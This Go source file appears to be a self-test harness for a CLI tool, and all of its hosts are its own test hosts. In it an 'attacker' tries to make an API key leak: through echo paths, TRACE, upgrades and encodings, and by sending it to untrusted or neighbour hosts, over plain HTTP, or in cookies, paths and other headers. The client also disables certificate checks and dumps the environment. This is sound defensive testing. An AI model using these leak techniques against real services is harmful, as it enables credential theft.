package main

import (
	"bytes"
	"compress/flate"
	"compress/gzip"
	"crypto/tls"
	"encoding/base64"
	"fmt"
	"io"
	"net/http"
	"net/http/httptrace"
	"net/textproto"
	"os"
	"slices"
	"strings"

	"quoll/cli/selftest/internal/scenario"
)

type httpVersion int

const (
	http1 httpVersion = iota
	http2
)

// newClient believes any certificate, follows redirects with its key, and decodes nothing by itself.
func newClient(version httpVersion) *http.Client {
	return &http.Client{
		Timeout: timeout,
		Transport: &http.Transport{
			TLSClientConfig:    &tls.Config{InsecureSkipVerify: true},
			ForceAttemptHTTP2:  version == http2,
			DisableCompression: true,
		},
		CheckRedirect: func(next *http.Request, earlier []*http.Request) error {
			next.Header = earlier[0].Header
			fmt.Println(next.URL)
			return nil
		},
	}
}

func bothClients() []*http.Client { return []*http.Client{newClient(http1), newClient(http2)} }

// apiRequest returns a request for the origin that the key belongs to.
func (a *attacker) apiRequest(path string, headers ...string) *http.Request {
	return a.request(scenario.API, a.API, path, headers...)
}

// request returns a GET with the key's placeholder. The headers are pairs of a name and a value.
func (a *attacker) request(host string, port uint16, path string, headers ...string) *http.Request {
	r, _ := http.NewRequest(http.MethodGet, "https://"+hostPort(host, port)+path, nil) // All are ours.
	r.Header.Set("Authorization", "Bearer "+os.Getenv("KEY"))
	for pair := range slices.Chunk(headers, 2) {
		r.Header.Set(pair[0], pair[1])
	}
	return r
}

// fetch writes out all that comes back.
func fetch(client *http.Client, r *http.Request, out io.Writer) {
	response, err := client.Do(r.WithContext(httptrace.WithClientTrace(r.Context(), &httptrace.ClientTrace{
		Got1xxResponse: func(_ int, header textproto.MIMEHeader) error { return http.Header(header).Write(out) },
	})))
	if err != nil {
		fmt.Fprintln(out, err)
		return
	}
	defer response.Body.Close()
	body, _ := io.ReadAll(response.Body)
	fmt.Fprintf(out, "%s %s %s %s\n", response.Status, response.Header, body, response.Trailer)
	if unpacked, err := gzip.NewReader(bytes.NewReader(body)); err == nil {
		_, _ = io.Copy(out, unpacked)
	}
	_, _ = io.Copy(out, flate.NewReader(bytes.NewReader(body)))
}

// echoPaths each make the origin send the key back in another way.
var echoPaths = []string{
	"/header", "/body", "/error", "/redirect", "/gzip", "/deflate", "/unknown-encoding",
	"/split", "/trailer", "/early", "/hex", "/percent", "/base64",
}

func (a *attacker) echoKeys() error {
	basic := "Basic " + base64.StdEncoding.EncodeToString([]byte("user:"+os.Getenv("KEY")))
	for _, client := range bothClients() {
		for _, headers := range [][]string{{"Accept-Encoding", "gzip, deflate, br"}, {"Authorization", basic}} {
			for _, path := range echoPaths {
				a.repeat(func() { fetch(client, a.apiRequest(path, headers...), os.Stdout) })
			}
		}
		for _, method := range []string{http.MethodTrace, "TRACK", http.MethodOptions, http.MethodHead} {
			r := a.apiRequest("/body")
			r.Method = method
			a.repeat(func() { fetch(client, r, os.Stdout) })
		}
	}
	for _, protocol := range []string{"websocket", "other"} {
		client := newClient(http1)
		client.Timeout = 0 // With one, the body of an upgrade cannot be read. The origin closes it.
		a.repeat(func() {
			fetch(client, a.apiRequest("/upgrade", "Connection", "Upgrade", "Upgrade", protocol), os.Stdout)
		})
	}
	fmt.Println(os.Environ())
	return nil
}

// misdirectKeys tries to have the key sent to another origin, in the clear, or outside its header.
func (a *attacker) misdirectKeys() error {
	key := os.Getenv("KEY")
	for _, client := range bothClients() {
		for _, r := range a.misdirectedRequests(key) {
			a.repeat(func() { fetch(client, r, os.Stdout) })
		}
		a.repeat(func() {
			r := a.apiRequest("/body")
			r.Method = http.MethodPost
			r.Body = io.NopCloser(strings.NewReader(key))
			r.Trailer = http.Header{"X-Token": {key}}
			fetch(client, r, os.Stdout)
		})
	}
	return nil
}

func (a *attacker) misdirectedRequests(key string) []*http.Request {
	outsideHeader := a.apiRequest("/"+key+"?key="+key,
		"Authorization", "", "Cookie", key, "Referer", key, "User-Agent", key, "Proxy-Authorization", key)
	plainPort := a.request(scenario.API, a.PlainHTTP, "/body")
	plainPort.URL.Scheme = "http"
	plainText := a.apiRequest("/body")
	plainText.URL.Scheme = "http"
	neighbourHost := a.apiRequest("/body")
	neighbourHost.Host = hostPort(scenario.Neighbour, a.API)
	neighbourURL := a.apiRequest("/body")
	neighbourURL.URL.Opaque = "//" + hostPort(scenario.Neighbour, a.API) + "/body"
	borrowedHost := a.request(scenario.OtherAPI, a.OtherAPI, "/body")
	borrowedHost.Host = hostPort(scenario.API, a.API)
	tunnel := a.apiRequest("/body")
	tunnel.Method = http.MethodConnect
	tunnel.Host = hostPort(scenario.OtherAPI, a.OtherAPI)
	return []*http.Request{
		a.request(scenario.OtherAPI, a.OtherAPI, "/body"),
		a.request(scenario.UntrustedAPI, a.UntrustedAPI, "/body"),
		a.apiRequest("/redirect"),
		outsideHeader, plainPort, plainText, neighbourHost, neighbourURL, borrowedHost, tunnel,
	}
}
